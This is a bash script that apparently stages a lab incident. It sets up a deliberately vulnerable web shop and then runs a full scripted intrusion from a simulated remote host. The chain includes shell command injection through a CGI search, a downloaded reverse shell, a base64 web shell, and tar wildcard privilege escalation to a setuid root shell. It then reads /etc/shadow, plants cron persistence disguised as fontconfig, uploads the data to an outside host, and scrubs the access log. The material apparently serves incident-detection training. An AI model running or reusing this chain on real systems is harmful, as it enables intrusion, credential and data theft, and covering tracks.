#!/bin/bash
# It follows common.sh. A web shop's stock search passes its
# input to a shell, and root's backup job gives tar a wildcard in the upload folder.
# shellcheck disable=SC2016,SC2154,SC2317

failed() {
    tail -n 15 "$W"/*.log /var/log/nginx/error.log >&2 || true
    stop_jobs
    exit 1
}

customers() {
    local page
    page=$(curl -fsS -m 200 http://198.51.100.1/ 'http://198.51.100.1/cgi-bin/stock?item=kettle')
    [[ $page == *Welcome*'kettle 14'* ]] || die "the shop answered: $page"
}

backups() {
    /usr/local/sbin/shop-backup
}

administrator() {
    if [ ! -e /etc/cron.d/shop-report ]; then
        echo '15 6 * * * root wc -l /var/log/nginx/access.log' >/etc/cron.d/shop-report
        nginx -t -q
    fi
    df -h /srv/shop
    ps -C nginx -o pid,rss
    sed -i "s/offer [0-9]*/offer $RANDOM/" /srv/shop/www/index.html
    curl -fsS -m 200 -o /dev/null http://127.0.0.1/
    gzip -c /var/log/nginx/access.log >/var/backups/access.log.gz
}

# inject COMMAND TEXT: runs a command through the stock search, which must print TEXT.
inject() {
    local page
    page=$(printf 'x /dev/null; %s #' "$1" |
        curl -fsS -m 200 -G --data-urlencode item@- http://203.0.113.1/cgi-bin/stock)
    [[ $page == *"$2"* ]] || die "$1: $page"
}

# The remote party. The numbers count the steps.
remote() {
    local d=/var/tmp/.fontconfig page
    coproc LINK { exec nc.openbsd -n -l 203.0.113.66 8443; }
    exec 5<&"${LINK[0]}" 6>&"${LINK[1]}"
    await listening 8443
    gate remote
    await test -e "$W/customers.ran" -a -e "$W/backups.ran" -a -e "$W/administrator.ran"

    # 1. Try the injection.
    inject 'cat /proc/version && id' '(www-data)'

    # 2. Fetch a script.
    inject "mkdir $d && curl -fsS -m 200 -o $d/fc-update http://203.0.113.66/fc.txt &&
        chmod +x $d/fc-update && echo fetched" fetched

    # 3. Have it call back with a shell.
    inject "setsid -f $d/fc-update 203.0.113.66/8443 </dev/null >/dev/null 2>&1 && echo started" started
    run id '(www-data)'

    # 4. Look for a way up.
    run 'ps -eo user,pid,etime,args' nginx
    run 'find /srv/shop -type d -writable 2>/dev/null || true' /srv/shop/uploads
    run 'cat /usr/local/sbin/*backup*' uploads.tgz

    # 5. Read the shop's database password.
    run 'grep -i pass /srv/shop/conf/database.ini' not-a-real-password

    # 6. Leave a web shell, and try it.
    run "echo $(<"$W/thumb.b64") | base64 -d >/srv/shop/cgi-bin/thumb && chmod 755 /srv/shop/cgi-bin/thumb"
    page=$(curl -fsS -m 200 -H 'X-Trace: id' http://203.0.113.1/cgi-bin/thumb)
    [[ $page == *'(www-data)'* ]] || die "the web shell answered: $page"

    # 7. Plant file names that the backup's tar takes for options.
    run "cd /srv/shop/uploads && echo 'rm -f ./--check*; [ -e $d/fc-helper ] || { cp /bin/bash $d/fc-helper; chmod 4755 $d/fc-helper; }' >.t"
    run "touch './--checkpoint-action=exec=sh .t' ./--checkpoint=1"
    run "timeout 200 sh -c 'until [ -u $d/fc-helper ]; do sleep 0.5; done' && cd $d"

    # 8. Become root. The new shell prints the status, since the old one is gone.
    run "exec $d/fc-helper -p -c 'echo status=0; exec setpriv --reuid=0 --regid=0 --clear-groups /bin/sh -i'"
    run id 'uid=0('

    # 9. Copy the password hashes.
    run 'cat /etc/passwd /etc/shadow >users.db && grep shopkeeper users.db' '$6$'

    # 10. Arrange to be called back.
    run "echo '*/20 * * * * root $d/fc-update 203.0.113.66/443' | tee /etc/cron.d/fontconfig-cache"
    run 'cat /etc/cron.d/*' fc-update

    # 11. Pack the orders and upload them.
    run 'tar -czf cache.tgz users.db -C /srv/shop orders conf'
    run 'curl -fsS -m 200 -T cache.tgz http://203.0.113.66/in/shop.tgz'
    page=$(tar -tzf "$W/site/in/shop.tgz")
    [[ $page == *users.db*orders.csv* ]] || die "the upload holds: $page"

    # 12. Clean the access log and remove the leftovers.
    run 'grep -q ^203 /var/log/nginx/access.log'
    run "sed -i '/^203.0.113.66/d' /var/log/nginx/access.log && ! grep -q ^203 /var/log/nginx/access.log"
    run 'rm cache.tgz users.db /srv/shop/uploads/.t'
    echo exit >&6
}

# ---- Set-up ----

prepare
network remote 203.0.113.1 203.0.113.66
network clients 198.51.100.1 198.51.100.20
add_user www-data 33 /var/www /usr/sbin/nologin '*'
add_user shopkeeper 2001 /srv/shop /bin/bash \
    '$6$fixture1$r1gdX12emIGBo79yEszRYmLdc/XZDT7tSHLe9kXyuwYv0yWuTCQNVK/Vttb4bS6qt4UkjP9IWIjl94gK5oM5z0'

# The shop.
mkdir -p /srv/shop/{www,cgi-bin,conf,orders,uploads} /run/shop /etc/nginx /etc/cron.d \
    /var/lib/nginx /var/log/nginx /var/backups "$W/site/in"
echo '<h1>Welcome</h1> offer 1' >/srv/shop/www/index.html
printf '%s\n' 'kettle 14' 'toaster 3' >/srv/shop/stock.txt
printf '%s\n' 'user = shop' 'password = not-a-real-password' >/srv/shop/conf/database.ini
printf '%s\n' 'order,customer' '1,a@example.com' '2,b@example.com' >/srv/shop/orders/orders.csv
echo 'A fine kettle.' >/srv/shop/uploads/review-1.txt
chmod 700 /srv/shop/orders
chown www-data: /srv/shop/{cgi-bin,uploads} /run/shop "$W/site/in"

# The first weakness: the search term reaches a shell.
program /srv/shop/cgi-bin/stock <<'EOF'
#!/bin/bash
export PATH=/usr/sbin:/usr/bin:/sbin:/bin
query=${QUERY_STRING#item=}
query=${query//+/ }
printf -v item %b "${query//\%/\\x}"
printf 'Content-Type: text/plain\r\n\r\n'
sh -c "grep -i $item /srv/shop/stock.txt" 2>&1
EOF

# The second weakness: a bare wildcard in a folder that the web server can write.
program /usr/local/sbin/shop-backup <<'EOF'
#!/bin/sh
cd /srv/shop/uploads && tar -czf /var/backups/uploads.tgz *
EOF

cat >/etc/nginx/nginx.conf <<'EOF'
user www-data;
pid /run/nginx.pid;
error_log /var/log/nginx/error.log;
events {}
http {
    access_log /var/log/nginx/access.log;
    server {
        listen 80;
        root /srv/shop/www;
        location /cgi-bin/ {
            fastcgi_param SCRIPT_FILENAME /srv/shop$fastcgi_script_name;
            fastcgi_param QUERY_STRING $query_string;
            fastcgi_param REQUEST_METHOD $request_method;
            fastcgi_param REMOTE_ADDR $remote_addr;
            fastcgi_pass unix:/run/shop/cgi.sock;
        }
    }
}
EOF

# The remote party's server and files.
cat >"$W/site.conf" <<EOF
user www-data;
pid $W/site.pid;
error_log stderr;
events {}
http {
    access_log off;
    client_body_temp_path $W/body;
    server {
        listen 203.0.113.66:80;
        root $W/site;
        location /in/ { dav_methods PUT; }
    }
}
EOF
cat >"$W/site/fc.txt" <<'EOF'
#!/bin/bash
exec /bin/sh -i 0<>"/dev/tcp/$1" 1>&0 2>&0
EOF
base64 -w0 >"$W/thumb.b64" <<'EOF'
#!/bin/sh
printf 'Content-Type: text/plain\r\n\r\n'
sh -c "$HTTP_X_TRACE"
EOF

start cgi setpriv --reuid=www-data --regid=www-data --clear-groups \
    /usr/sbin/fcgiwrap -c 3 -s unix:/run/shop/cgi.sock
start nginx /usr/sbin/nginx -g 'daemon off;'
start site ip netns exec remote /usr/sbin/nginx -c "$W/site.conf" -g 'daemon off;'
await test -S /run/shop/cgi.sock
await listening 80
await listening 80 -N remote

write_jobs
start remote ip netns exec remote bash "$W/jobs.sh" remote
incident=$!
start_load customers 1 ip netns exec clients
start_load backups 2
start_load administrator 3
await test -e "$W/remote.ready"

test ! -e /begin

# ---- The load and the incident ----

: >"$W/go"
wait "$incident" || die "the incident failed"
end_load
trap - EXIT
stop_jobs
